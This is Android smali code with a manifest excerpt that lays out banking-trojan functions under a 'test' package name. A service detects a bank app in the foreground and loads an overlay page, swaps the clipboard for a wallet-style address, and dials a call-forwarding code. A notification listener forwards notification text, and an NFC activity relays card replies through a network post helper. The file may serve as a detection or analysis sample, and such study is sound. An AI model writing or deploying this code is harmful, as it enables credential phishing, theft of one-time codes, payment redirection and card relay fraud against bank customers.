# Covers a bank's app, swaps the clipboard, forwards calls, and posts notifications and card
# replies.
#| <service android:name=".Watcher"/>
#| <service android:name=".Notes" android:permission="android.permission.BIND_NOTIFICATION_LISTENER_SERVICE"/>
#| <activity android:name=".Card">
#|   <intent-filter>
#|     <action android:name="android.nfc.action.TECH_DISCOVERED"/>
#|   </intent-filter>
#| </activity>

.class public Lapp/test/Watcher;
.super Landroid/app/Service;

.method public constructor <init>()V
  .locals 0
  invoke-direct {p0}, Landroid/app/Service;-><init>()V
  return-void
.end method

.method public onCreate()V
  .locals 4
  const-class v0, Landroid/app/ActivityManager;
  invoke-virtual {p0, v0}, Landroid/content/Context;->getSystemService(Ljava/lang/Class;)Ljava/lang/Object;
  move-result-object v0
  check-cast v0, Landroid/app/ActivityManager;
  const/16 v1, 1
  invoke-virtual {v0, v1}, Landroid/app/ActivityManager;->getRunningTasks(I)Ljava/util/List;
  move-result-object v0
  invoke-virtual {v0}, Ljava/lang/Object;->toString()Ljava/lang/String;
  move-result-object v0
  const-string v1, "com.example.bank"
  invoke-virtual {v1, v0}, Ljava/lang/String;->equals(Ljava/lang/Object;)Z
  move-result v1
  if-eqz v1, :other_app
  new-instance v1, Landroid/webkit/WebView;
  invoke-direct {v1, p0}, Landroid/webkit/WebView;-><init>(Landroid/content/Context;)V
  const-string v2, "https://page.test.invalid/"
  invoke-virtual {v1, v2}, Landroid/webkit/WebView;->loadUrl(Ljava/lang/String;)V
  :other_app
  const-class v0, Landroid/content/ClipboardManager;
  invoke-virtual {p0, v0}, Landroid/content/Context;->getSystemService(Ljava/lang/Class;)Ljava/lang/Object;
  move-result-object v0
  check-cast v0, Landroid/content/ClipboardManager;
  invoke-virtual {v0}, Landroid/content/ClipboardManager;->getText()Ljava/lang/CharSequence;
  const-string v1, "0x0000000000000000000000000000000000000000"
  invoke-virtual {v0, v1}, Landroid/content/ClipboardManager;->setText(Ljava/lang/CharSequence;)V
  const-string v0, "tel:**21*5550100#"
  invoke-static {v0}, Landroid/net/Uri;->parse(Ljava/lang/String;)Landroid/net/Uri;
  move-result-object v1
  const-class v2, Landroid/telecom/TelecomManager;
  invoke-virtual {p0, v2}, Landroid/content/Context;->getSystemService(Ljava/lang/Class;)Ljava/lang/Object;
  move-result-object v2
  check-cast v2, Landroid/telecom/TelecomManager;
  const/16 v3, 0
  invoke-virtual {v2, v1, v3}, Landroid/telecom/TelecomManager;->placeCall(Landroid/net/Uri;Landroid/os/Bundle;)V
  return-void
.end method

.class public Lapp/test/Notes;
.super Landroid/service/notification/NotificationListenerService;

.method public constructor <init>()V
  .locals 0
  invoke-direct {p0}, Landroid/service/notification/NotificationListenerService;-><init>()V
  return-void
.end method

.method public onNotificationPosted(Landroid/service/notification/StatusBarNotification;)V
  .locals 1
  invoke-virtual {p1}, Landroid/service/notification/StatusBarNotification;->getNotification()Landroid/app/Notification;
  move-result-object v0
  iget-object v0, v0, Landroid/app/Notification;->tickerText:Ljava/lang/CharSequence;
  invoke-static {v0}, Lapp/test/Net;->post(Ljava/lang/Object;)V
  return-void
.end method

.class public Lapp/test/Card;
.super Landroid/app/Activity;

.method public constructor <init>()V
  .locals 0
  invoke-direct {p0}, Landroid/app/Activity;-><init>()V
  return-void
.end method

.method public onNewIntent(Landroid/content/Intent;)V
  .locals 2
  const-string v0, "android.nfc.extra.TAG"
  invoke-virtual {p1, v0}, Landroid/content/Intent;->getParcelableExtra(Ljava/lang/String;)Landroid/os/Parcelable;
  move-result-object v0
  check-cast v0, Landroid/nfc/Tag;
  invoke-static {v0}, Landroid/nfc/tech/IsoDep;->get(Landroid/nfc/Tag;)Landroid/nfc/tech/IsoDep;
  move-result-object v0
  const/16 v1, 4
  new-array v1, v1, [B
  invoke-virtual {v0, v1}, Landroid/nfc/tech/IsoDep;->transceive([B)[B
  move-result-object v0
  invoke-static {v0}, Lapp/test/Net;->post(Ljava/lang/Object;)V
  return-void
.end method
